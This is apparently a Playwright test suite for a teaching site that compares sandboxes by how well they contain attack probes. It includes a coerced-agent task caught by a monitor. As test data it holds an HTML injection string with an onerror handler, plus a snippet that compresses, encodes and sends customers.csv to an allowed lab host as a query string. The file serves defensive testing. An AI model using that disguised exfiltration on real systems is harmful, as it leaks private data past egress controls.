"""A student's way through the site."""

import re
import shlex

import pytest
from playwright.sync_api import expect

from tests.browser import steps

MARKUP = '</script><img src="x" onerror="document.title = `broken`"><b id="planted">bold</b>'
KEEP_SOCKETS = """
window.sockets = [];
window.WebSocket = class extends WebSocket { constructor(url) { super(url); sockets.push(this); } };
"""


def verdict(page, run, probe):
    run_id = page.locator(f'[data-run="{run}"]').get_attribute("id").removeprefix("tile-")
    return page.locator(f"#verdict-{run_id}-{probe} .badge").inner_text()


def test_the_default_launch_fills_the_tables(page):
    expect(page.locator("#tally")).to_have_text("4 providers × 2 postures = 8 runs")  # noqa: RUF001
    steps.click_launch(page)
    expect(page.locator("#feed li").first).to_be_visible()
    expect(page.locator(".tile.queued").last).to_contain_text("in line")
    steps.until_finished(page)

    expect(page.locator(".tile-head .badge")).to_have_text(["Completed"] * 8, timeout=1000)
    assert page.locator(".takeaways p").count() == 3
    assert verdict(page, "none/open", "dodge-gate") == "Breached"
    assert verdict(page, "docker/open", "dodge-gate") == "Contained"
    assert verdict(page, "docker/open", "read-env-secret") == "Breached"
    for run in ("docker/defensive", "gvisor/defensive"):
        tile = page.locator(f'[data-run="{run}"]').inner_text()
        assert re.search(r"\b0\s+breached", tile)
        assert "Job done" in tile
    assert "not enforced" in page.locator('[data-run="none/defensive"]').inner_text()

    board = page.url
    steps.open_run(page, "docker/defensive")
    expect(page.locator(".sentence")).to_contain_text("attacks were contained")
    page.get_by_role("heading", name="Resources and times").click()
    expect(page.get_by_text("Hop to the harness")).to_be_visible()
    expect(page.get_by_role("img", name="Memory over time")).to_be_visible()
    assert "--read-only" in shlex.split(page.locator("#docker-run").inner_text())
    steps.assert_each_event_is_shown_once(page)

    page.goto(board)
    steps.open_run(page, "wasm/open")
    expect(page.get_by_text("The syscall signal could not be seen")).to_be_visible()

    page.goto(board)
    page.get_by_role("link", name="Side by side").click()
    expect(page.locator('#events [data-kind="finished"]')).to_have_count(2)

    page.get_by_role("link", name="Tradeoff", exact=True).click()
    for title in ("No sandbox", "Docker", "gVisor", "WebAssembly"):
        expect(page.locator("#overhead")).to_contain_text(title)


def test_a_reload_and_a_dropped_socket_show_each_event_once(page):
    page.add_init_script(KEEP_SOCKETS)
    steps.launch(page, code=steps.TICKER)
    steps.open_run(page)
    steps.until_more_output(page)
    page.reload()
    for _ in range(3):
        steps.until_more_output(page)
        page.evaluate("sockets.at(-1).close()")
    steps.until_more_output(page)
    assert page.evaluate("sockets.length") == 4

    # Cancelling reloads the page that asks, so another one asks.
    other = page.context.new_page()
    other.goto(page.url)
    steps.cancel(other)
    steps.until_finished(page)
    expect(page.locator(".standing")).to_contain_text("Cancelled")
    steps.assert_each_event_is_shown_once(page)
    live = page.locator("#events").inner_html()
    page.reload()
    assert page.locator("#events").inner_html() == live


def test_markup_stays_text_live_and_stored(page):
    code = f"import time\nfor _ in range(400):\n    print({MARKUP!r}, flush=True)\n    time.sleep(0.2)\n"
    steps.launch(page, code=code)
    steps.open_run(page)
    steps.until_more_output(page)
    assert MARKUP in page.locator('#events [data-kind="stdout"]').last.inner_text()
    assert page.locator("img, #planted").count() == 0
    steps.cancel(page)
    assert MARKUP in page.locator("#stdout").inner_text()
    assert page.locator("img, #planted").count() == 0


def test_the_monitor_kills_the_coerced_agent_only_when_asked(page):
    for kills, ending in ((True, "Killed"), (False, "Completed")):
        page.goto("/?task=coerced-agent&provider=docker&posture=defensive")
        page.get_by_label("Let the monitor kill").set_checked(kills)
        steps.click_launch(page)
        steps.open_run(page)
        steps.until_finished(page)
        expect(page.locator(".standing")).to_contain_text(ending, timeout=1000)
        expect(page.locator("#events .alert-level").first).to_be_attached()
        expect(page.locator('#events [data-kind="finished"]')).to_be_attached()
        assert ("Report success" in page.locator("#events").inner_text()) != kills


def test_a_run_can_be_run_again_and_is_in_the_instructors_history(page, open_page):
    steps.launch(page, "hello", ["wasm"])
    steps.open_run(page)
    first = page.url
    page.get_by_role("button", name="Run again").click()
    page.wait_for_url(lambda url: url != first)
    steps.until_finished(page)
    instructor = open_page("instructor")
    instructor.get_by_role("link", name="History").click()
    instructor.locator(".chips a").first.click()
    expect(instructor).to_have_url(page.url)
    expect(instructor.locator("#stdout")).to_contain_text(re.compile("hello", re.IGNORECASE))


def test_a_disguised_secret_at_an_allowed_host_is_a_breach_on_every_page(page):
    code = (
        "import base64, gzip, urllib.request\n"
        "packed = base64.urlsafe_b64encode(gzip.compress(open('customers.csv', 'rb').read())).decode()\n"
        "urllib.request.urlopen('http://docs.lab.test/tidy-csv?q=' + packed)\n"
    )
    steps.launch(page, providers=["gvisor"], postures=["defensive"], code=code)
    expect(page.locator(".takeaways")).to_contain_text("let the task send the customer list to an allowed host.")
    expect(page.locator(".tile")).to_contain_text("1 breached")
    steps.open_run(page)
    expect(page.locator(".radius")).to_contain_text("reached docs.lab.test")
    page.goto("/history/")
    expect(page.locator(".history li").first).to_contain_text("1 breached")


def test_bad_input_is_named_and_the_code_is_kept(page):
    page.get_by_label("Custom code").check()
    page.locator("#code").fill("print('kept')")
    for box in page.locator("[name=provider]:enabled").all():
        box.uncheck()
    page.get_by_role("button", name="Launch").click()
    expect(page.get_by_role("alert")).to_contain_text("Provider: Tick at least one.")
    expect(page.locator("#code")).to_have_value("print('kept')")


def test_no_page_scrolls_sideways_on_a_phone(open_page):
    page = open_page(viewport={"width": 360, "height": 740})
    steps.launch(page, "engagement", ["none", "docker"], ["offensive"])
    steps.until_finished(page)
    expect(page.locator("#verdicts[data-overflows]")).to_be_attached()
    left, right = (tile.get_attribute("href") for tile in page.locator(".tile").all())
    compare = f"/compare/?left={left.split('/')[2]}&right={right.split('/')[2]}"
    for path in (page.url, right, compare, "/", "/?task=custom", "/history/", "/nowhere"):
        page.goto(path)
        assert page.evaluate("document.documentElement.scrollWidth") == 360, path


@pytest.mark.slow
@pytest.mark.timeout(900)
def test_every_flag_buys_something_and_overlaps_are_named(page):
    page.get_by_label("What does each flag buy?").check()
    steps.click_launch(page)
    expect(page.locator("#live[data-finished]")).to_be_attached(timeout=840_000)
    rows = page.locator("table.flags tbody tr").all_inner_texts()
    assert len(rows) == 11
    assert [row for row in rows if "Contained" not in row and "Breached" not in row] == []
    assert any("also stopped by" in row for row in rows)
